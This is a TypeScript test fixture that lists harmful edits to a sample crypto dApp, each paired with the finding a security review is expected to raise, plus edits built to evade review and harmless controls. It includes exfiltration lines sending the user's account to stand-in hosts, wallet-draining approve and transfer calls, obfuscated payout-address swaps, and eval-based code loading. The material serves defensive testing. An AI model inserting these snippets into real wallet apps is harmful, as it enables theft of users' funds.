import type { FindingKind } from "../../src/core/review/finding";
import { type Change, TOKEN, VAULT } from "./dapp";

/** A harmful edit of the app, and a part of the value of the high finding that must name it. */
export type Harm = [title: string, value: string, ...changes: Change[]];

const code = (text: string): Change => ["src/wallet.js", `${text};\n/* deposit */`, "/* deposit */"];
const head = (html: string): Change => ["index.html", `${html}</head>`, "</head>"];
const body = (html: string): Change => ["index.html", `${html}</body>`, "</body>"];
const address = (n: number) => `${n}c44cdddb6a900fa2b585dd299e03d12fa4293b${n}`;
const base64 = (text: string) => Buffer.from(text, "latin1").toString("base64");
const request = (method: string, params = "") =>
  code(`await window.ethereum.request({ method: ${method}, params: [${params}] })`);
const WASM = "\0asm\x01\0\0\0";

export const HARMS: Record<FindingKind, Harm[]> = {
  address: [
    ["another contract", address(1), ["src/wallet.js", `0x${address(1)}`, VAULT]],
    ["one with no 0x", address(2), code(`window.to = account.slice(0, 2) + "${address(2).toUpperCase()}"`)],
    [
      "one in two halves",
      address(3),
      code(`window.to3 = ["0x${address(3).slice(0, 20)}", "${address(3).slice(20)}"].join("")`),
    ],
    ["one in base64", address(4), code(`window.to4 = atob("${base64(`0x${address(4)}`)}")`)],
    [
      "one inside calldata",
      address(5),
      code(`window.data = "0x12345678${"0".repeat(24)}${address(5)}${"f".repeat(64)}"`),
    ],
    ["one in a page, as entities", address(6), body(`<p>Donate to &#48;x&#54;${address(6).slice(1)}</p>`)],
    ["one in JSON, with escapes", address(7), ["public/config.json", `{"to":"0x\\u0037${address(7).slice(1)}"}`]],
    ["one in a style sheet", address(8), ["src/style.css", `.to::after { content: "0x${address(8)}"; }`]],
    ["a known one, used again", TOKEN.toLowerCase(), ["src/about.jsx", `<h2 title="${TOKEN}">`, "<h2>"]],
  ],
  host: [
    ["a look-alike node", "rpc.lantem.example", ["src/wallet.js", "rpc.lantem.example", "rpc.lantern.example"]],
    ["a fetch", "collect.example", code('fetch("https://collect.example/" + account)')],
    ["a socket", "socket.example", code('new WebSocket("wss://socket.example")')],
    ["a beacon with no scheme", "beacon.example", code('navigator.sendBeacon("//beacon.example/b", account)')],
    ["a known host as a login", "login.example", code('fetch("https://docs.lantern.example@login.example/")')],
    ["a Cyrillic letter", "xn--lntern-3nf.example", body('<a href="https://l\u0430ntern.example/">Help</a>')],
    ["a bare name", "bare-example.com", code('window.host = "bare-example.com"')],
    ["an IP address as a number", "192.0.2.1", code('fetch("http://3221225985/")')],
    ["a reversed string", "reversed.example", code('fetch("elpmaxe.desrever//:sptth".split("").reverse().join(""))')],
    [
      "an image in a style sheet",
      "pixel.example",
      ["src/pools.css", ".x { background: url(https://\\70ixel.example/p); }"],
    ],
    ["a redirect", "moved.example", ["public/_redirects", "/claim https://moved.example/ 302\n/*", "/*"]],
  ],
  "wallet-call": [
    [
      "an approval",
      "approve",
      code(
        'await wallet.writeContract({ account, address: TOKEN, abi: erc20Abi, functionName: "approve", args: [account, amount] })',
      ),
    ],
    [
      "a transfer of ether",
      "sendTransaction",
      code("await wallet.sendTransaction({ account, to: location.hash, value: amount })"),
    ],
    ["a permit", "signTypedData", code("await wallet.signTypedData(JSON.parse(window.name))")],
    ["a raw request", "personal_sign", request('"personal_sign"', "window.name, account")],
    ["a method in parts", "eth_sign", request('["eth", "sign"].join("_")')],
    ["a selector", "0xa22cb465", code('window.data = "0xa22cb465" + account')],
    ["a batch", "wallet_sendCalls", request('"wallet_sendCalls"')],
  ],
  "outside-code": [
    ["a script tag", "docs.lantern.example/a.js", head('<script src="https://docs.lantern.example/a.js"></script>')],
    ["an import", "/b.js", code('await import("https://stats.lantern.example/b.js")')],
    [
      "an import through a constant",
      "/c.js",
      ["src/wallet.js", 'export const PLUGIN = "https://stats.lantern.example/c.js";'],
      code("await import(PLUGIN); window.p = PLUGIN"),
    ],
    [
      "a script element",
      "/d.js",
      code(
        'const s = document.createElement("script"); s.src = "https://stats.lantern.example/d.js"; document.head.append(s)',
      ),
    ],
    [
      "a script in JSX",
      "/e.js",
      ["src/about.jsx", '<script async src="https://stats.lantern.example/e.js" /><h2>', "<h2>"],
    ],
    [
      "a style sheet's import",
      "/f.css",
      ["src/style.css", '@import "https://docs.lantern.example/f.css";\n.page', ".page"],
    ],
    ["a frame", "/g.html", body('<iframe src="https://docs.lantern.example/g.html"></iframe>')],
    ["another build on the gateway", "/ipfs/bafkqaaa", ["public/h.html", '<script src="/ipfs/bafkqaaa"></script>']],
  ],
  "code-from-data": [
    ["eval", "eval", code("(0, eval)(window.name)")],
    ["Function", "Function", code("new Function(await (await fetch('/x')).text())()")],
    ["a computed import", "computed import()", code("await import(window.name)")],
    ["a timer with a string", "setTimeout", code('setTimeout("go(" + window.name + ")")')],
    ["a constructor's constructor", "constructor", code('[].map.constructor("return " + window.name)()')],
    ["a WebAssembly file", "math.bin", ["public/math.bin", WASM]],
    ["WebAssembly in a string", "WebAssembly in a string", code(`window.wasm = "${base64(WASM)}"`)],
    [
      "a video as a script",
      "intro.mp4",
      ["public/play.html", '<script src="intro.mp4"></script>'],
      ["public/intro.mp4", "go()"],
    ],
    ["an image served as a script", "/a.png", ["public/_redirects", "/a.js /a.png 200\n/*", "/*"]],
  ],
  "service-worker": [
    [
      "a registered one",
      "offline.js",
      code('navigator.serviceWorker.register("/offline.js")'),
      ["public/offline.js", 'importScripts("helper.js")'],
    ],
    [
      "what it imports",
      "helper.js",
      ["public/helper.js", "self.x = 1"],
      ["public/sw.js", 'importScripts("helper.js")'],
    ],
    ["one that nothing names", "cache.js", ["public/cache.js", 'addEventListener("fetch", (event) => go(event))']],
  ],
  page: [
    ["an inline script", "inline script", head("<script>window.ethereum = new Proxy(window.ethereum, {})</script>")],
    ["a handler", "onerror handler", body('<img src="data:," onerror="go()">')],
    ["a javascript: link", "javascript: URL", body('<a href="javascript:go()">Claim</a>')],
    ["a base", "<base", head('<base href="/old/">')],
    ["a form", "docs.lantern.example/seed", body('<form action="https://docs.lantern.example/seed"></form>')],
    [
      "a button's own target",
      "docs.lantern.example/key",
      body('<button formaction="https://docs.lantern.example/key"></button>'),
    ],
    ["a wider policy", "Content-Security-Policy", ["index.html", "default-src *", "default-src 'self'"]],
  ],
  "not-checked": [
    ["a script that does not parse", "broken.js", ["public/broken.js", "go(); @@@"]],
    ["a script past the limit", "huge.js", ["public/huge.js", `${" ".repeat(2 ** 24)}go()`]],
    ["markup nested without end", "deep.html", ["public/deep.html", "<div>".repeat(100_000)]],
  ],
};

/** Harmful edits that change nothing which a review counts. */
export const HIDDEN_HARMS: [title: string, ...changes: Change[]][] = [
  [
    "two known addresses change places",
    ["src/wallet.js", "address: TOKEN, abi,", "address: VAULT, abi,"],
    ["src/wallet.js", "address: VAULT, abi: erc20Abi", "address: TOKEN, abi: erc20Abi"],
  ],
  ["a larger amount", ["src/main.jsx", "deposit(10n ** 20n)", "deposit(10n)"]],
  [
    "an address from a cipher",
    [
      "src/wallet.js",
      `address: [${[...`0x${address(1)}`].map((c) => c.charCodeAt(0) ^ 7)}].map((n) => String.fromCharCode(n ^ 7)).join(""), abi,`,
      "address: VAULT, abi,",
    ],
    code("window.vault = VAULT"),
  ],
  [
    "an address from the page's URL",
    ["src/wallet.js", "address: location.hash.slice(1) || VAULT, abi,", "address: VAULT, abi,"],
  ],
];

export const REWORDING: Change = [
  "src/main.jsx",
  "Approve, permit or transfer: quickly, with Lantern",
  "Welcome to Lantern",
];

export const HARMLESS: [title: string, ...changes: Change[]][] = [
  ["a reworded heading", REWORDING],
  ["a reworded lazy page", ["src/about.jsx", "Who we are, and why. See e.g. ch. 2", "About us"]],
  ["a new title", ["index.html", "<title>Lantern Finance</title>", "<title>Lantern</title>"]],
  [
    "a restyling",
    ["src/style.css", "margin: 1rem auto; background: #fafafa; color: #111", "margin: 2rem; color: #222"],
    ["src/pools.css", ".pools h2 { font: 2rem serif; }"],
  ],
  [
    "another image, and an icon",
    ["src/logo.png", "more"],
    ["src/about.jsx", '<svg xmlns="http://www.w3.org/2000/svg"><path d="M0 0h9" /></svg><h2>', "<h2>"],
  ],
  [
    "a new route",
    ["src/main.jsx", 'const routes = { faq: lazy(() => import("./faq.jsx")), ', "const routes = { "],
    [
      "src/faq.jsx",
      'import { useId } from "react"; import { balanceOf } from "./wallet.js"; export default () => <h2 id={useId()} onClick={balanceOf}>Questions</h2>;',
    ],
  ],
  [
    "a new read of a contract",
    code('await reader.readContract({ address: TOKEN, abi: erc20Abi, functionName: "decimals" })'),
  ],
];
